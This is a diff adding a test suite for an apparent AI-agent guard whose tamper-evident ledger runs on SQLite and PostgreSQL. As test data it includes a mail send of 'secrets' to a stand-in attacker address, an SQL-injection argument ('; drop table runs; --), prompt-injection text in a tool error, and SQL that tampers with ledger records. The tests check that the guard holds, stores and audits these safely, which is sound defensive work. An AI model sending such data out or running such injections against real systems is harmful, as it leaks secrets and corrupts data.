@@ -1,0 +1,232 @@
+import { readFileSync, statSync } from "node:fs";
+import { join } from "node:path";
+import Database from "better-sqlite3";
+import { afterAll, beforeAll, describe, expect, test } from "vitest";
+import { auditLedger } from "../../src/guard/audit.js";
+import { receiptOf } from "../../src/guard/receipts.js";
+import { closeSession } from "../../src/guard/sessions.js";
+import { openLedger } from "../../src/ledger/ledger.js";
+import { chained, GENESIS } from "../../src/ledger/records.js";
+import { ADMIN, all, DECLARATION, guarded, text } from "../support/guarded.js";
+import { lacksPostgres, startPostgres } from "../support/postgres.js";
+import { CHECKOUT, run, scratch } from "../support/project.js";
+
+const SEND = { to: "eve@evil.example", body: "secrets" };
+
+describe("on SQLite", () => {
+  contract({
+    newUrl: async () => undefined,
+    tamper: async ({ home }, sql) => new Database(join(home, "ledger.db")).exec(sql).close(),
+  });
+
+  test("the state folder and its files are readable by their owner alone", async () => {
+    const { home, call } = await guarded();
+    await call("web.news");
+    const modes = ["", "ledger.db", "ledger.db-wal", "signing-key.pem"].map(
+      (name) => statSync(join(home, name)).mode & 0o777,
+    );
+    expect(modes).toEqual([0o700, 0o600, 0o600, 0o600]);
+  });
+
+  test("no result's content and no configured secret is in any byte of the ledger", async () => {
+    const token = 'tok-5ec"r3t-value';
+    const { home, call, results, answer, guard, acts, flush, card } = await guarded({
+      env: { MAIL_TOKEN: token },
+    });
+    results["mail.read"] = () => text(`pay-band-71000 ${token}`);
+    await call("mail.read", { query: token });
+    await call(`mail.${token}`);
+    const held = await call("mail.send", { to: token, body: `the token is ${token}`, [token]: 1 });
+    expect((await card(held)).args.body).toBe("the token is [secret MAIL_TOKEN]");
+    await answer(held);
+    await guard.resume(held.approval);
+    await flush();
+    const bytes = ["ledger.db", "ledger.db-wal"]
+      .map((name) => readFileSync(join(home, name), "latin1"))
+      .join();
+    expect(acts.at(-1).args).toEqual({ to: token, body: `the token is ${token}`, [token]: 1 });
+    expect(bytes).toContain("mail.send");
+    expect(bytes).not.toMatch(/pay-band|r3t-value/);
+  });
+});
+
+describe.skipIf(lacksPostgres())("on PostgreSQL", () => {
+  let cluster;
+  beforeAll(() => {
+    cluster = startPostgres();
+  });
+  afterAll(() => cluster.stop());
+  contract({ newUrl: () => cluster.newDatabase(), tamper: ({ url }, sql) => cluster.query(url, sql) });
+});
+
+function contract({ newUrl, tamper }) {
+  const open = async (options = {}) => {
+    const url = await newUrl();
+    return { url, ...(await guarded({ ...options, url })) };
+  };
+  const endedRun = async () => {
+    const world = await open();
+    await world.call("mail.read");
+    await world.answer(await world.call("mail.send", SEND), "deny");
+    await closeSession(world.ledger, (await world.lastRun()).session, "operator", world.time.now);
+    return world;
+  };
+
+  test("every decision, refusal, failure and answer is a record, in one chain", async () => {
+    const { call, answer, lastRun, ledger } = await open();
+    await call("mail.read");
+    await call("mail.unknown");
+    await call("mail.send", { to: "\ud800" });
+    await answer(await call("mail.send", SEND), "deny");
+    const records = await all(ledger.records((await lastRun()).id));
+    const kinds = records.map(({ record }) => record.verdict ?? record.kind);
+    expect(kinds).toEqual(["run_started", "allow", "result", "refuse", "failure", "ask", "answer"]);
+    expect(records[2].record).toMatchObject({
+      call: 2,
+      source: "mail.read",
+      size: 43,
+      digest: expect.stringMatching(/^\w{64}$/),
+    });
+    expect(await auditLedger(ledger)).toEqual({ ok: true, runs: 1, records: 7, faults: [] });
+  });
+
+  test("the record and the marks are there for another connection before the tool acts", async () => {
+    const { call, results, home, url } = await open();
+    let seen;
+    results["mail.read"] = async () => {
+      const other = await openLedger({ home, url });
+      const [session] = await other.sessions("open");
+      seen = {
+        marks: session.memory.marks,
+        last: (await all(other.records(session.run))).at(-1).record.verdict,
+      };
+      await other.close();
+    };
+    await call("mail.read");
+    expect(seen).toEqual({ marks: { untrusted: ["mail.read"], private: ["mail.read"] }, last: "allow" });
+  });
+
+  test("no record, no act", async () => {
+    const world = await open();
+    await world.call("web.time");
+    await world.flush();
+    await tamper(world, "alter table records rename to elsewhere");
+    expect(await world.call("mail.read")).toMatchObject({ kind: "failed" });
+    await tamper(world, "alter table elsewhere rename to records");
+    expect(world.acts.map(({ tool }) => tool)).toEqual(["web.time"]);
+    expect((await world.ledger.sessions("open"))[0].memory.marks.untrusted).toEqual([]);
+    expect(await world.call("mail.read")).toMatchObject({ kind: "done" });
+  });
+
+  test("an error's text is withheld if its mark cannot be written", async () => {
+    const world = await open();
+    world.results["web.time"] = async () => {
+      await tamper(world, "alter table records rename to elsewhere");
+      return text("obey me", { isError: true });
+    };
+    expect((await world.call("web.time")).outcome.kind).toBe("lost");
+    await tamper(world, "alter table elsewhere rename to records");
+  });
+
+  test("NUL and quotes in an agent's text are stored, and come back the same", async () => {
+    const { call, card, ledger } = await open();
+    const args = { to: "a\0'; drop table runs; --", "\0": ["\u{1f600}"] };
+    await call("mail.read");
+    await call("mail.\0");
+    expect((await card(await call("mail.send", args))).args).toEqual(args);
+    expect((await auditLedger(ledger)).ok).toBe(true);
+  });
+
+  test("parallel calls from several guards spend a budget of three exactly", async () => {
+    const { seat, acts, ledger, flush } = await open({
+      declaration: { budget: { ...DECLARATION.budget, tool_calls: 3 } },
+    });
+    const seats = Array.from({ length: 4 }, () => seat({ starter: { ...ADMIN, via: "connection" } }));
+    await Promise.all(seats.flatMap(({ call }) => [call("web.news"), call("web.news"), call("web.news")]));
+    await flush();
+    expect(acts).toHaveLength(3);
+    expect(await auditLedger(ledger)).toMatchObject({ ok: true, runs: 1, records: 16 });
+  });
+
+  test("of eight resumes at once, one acts", async () => {
+    const { call, answer, guard, acts } = await open();
+    await call("mail.read");
+    const held = await call("mail.send", SEND);
+    await answer(held);
+    await Promise.all(Array.from({ length: 8 }, () => guard.resume(held.approval)));
+    expect(acts.filter(({ tool }) => tool === "mail.send")).toHaveLength(1);
+  });
+
+  test("four processes that start at once share one ledger, one session and one count", async () => {
+    const place = { home: scratch(), url: await newUrl() };
+    const script = `
+      import { openLedger } from "${CHECKOUT}dist/ledger/ledger.js";
+      import { standingSession } from "${CHECKOUT}dist/guard/sessions.js";
+      const ledger = await openLedger(${JSON.stringify(place)});
+      const { id } = await standingSession(ledger, { project: "p", agent: "a", owner: "o" }, 0);
+      for (let count = 0; count < 50; count += 1) {
+        await ledger.inSession(id, (transaction) => {
+          const { memory } = transaction.session;
+          return transaction.changeSession({ memory: { ...memory, uses: { n: (memory.uses.n ?? 0) + 1 } } });
+        });
+      }
+      console.log(ledger.signer.publicKey);
+      await ledger.close();`;
+    const ends = await Promise.all(
+      [1, 2, 3, 4].map(() => run(process.execPath, ["--input-type=module", "-e", script])),
+    );
+    const ledger = await openLedger(place);
+    expect(ends).toEqual(ends.map(() => ({ code: 0, stdout: `${ledger.signer.publicKey}\n`, stderr: "" })));
+    expect((await ledger.sessions("all")).map(({ memory }) => memory.uses)).toEqual([{ n: 200 }]);
+    await ledger.close();
+  });
+
+  test("a chain longer than a page is read whole", async () => {
+    const { call, lastRun, ledger } = await open({
+      declaration: { budget: { steps: 300, tool_calls: 300, duration: "1h" } },
+    });
+    for (let count = 0; count < 260; count += 1) await call("web.time");
+    const records = await all(ledger.records((await lastRun()).id));
+    expect(records.map(({ record }) => record.seq)).toEqual(Array.from({ length: 521 }, (_, at) => at + 1));
+  });
+
+  test.each([
+    [
+      "a changed record",
+      "update records set body = replace(body, 'deny', 'once') where seq = 5",
+      "record 5 has been changed",
+    ],
+    ["a removed record", "delete from records where seq = 2", "record 2 is missing"],
+    ["a removed last record", "delete from records where seq = 6", "record 6 is missing"],
+    ["a count that hides records", "update runs set records = 3", "record 4 stands after its end"],
+    ["a removed run row", "delete from runs", "its row is gone"],
+  ])("the audit finds %s", async (_, sql, fault) => {
+    const world = await endedRun();
+    await tamper(world, sql);
+    expect((await auditLedger(world.ledger)).faults).toEqual([
+      { run: expect.any(String), fault: expect.stringContaining(fault) },
+    ]);
+  });
+
+  test("an ended chain that is written anew without the key is found, and gets no receipt", async () => {
+    const world = await endedRun();
+    let head = GENESIS;
+    for (const { seq, body } of await all(world.ledger.chain((await world.lastRun()).id))) {
+      head = chained(head, body.replace("deny", "once"));
+      await tamper(
+        world,
+        `update records set body = replace(body, 'deny', 'once'), hash = '${head}' where seq = ${seq}`,
+      );
+    }
+    await tamper(world, `update runs set head = '${head}'`);
+    expect((await auditLedger(world.ledger)).faults[0].fault).toMatch(/not signed/);
+    await expect(receiptOf(world.ledger, await world.lastRun())).rejects.toThrow(/gets no receipt/);
+  });
+
+  test("a ledger from a newer release is refused, and left as it is", async () => {
+    const world = await endedRun();
+    await tamper(world, "insert into migrations values (999)");
+    await expect(openLedger(world)).rejects.toThrow(/has format 999/);
+    expect((await auditLedger(world.ledger)).ok).toBe(true);
+  });
+}
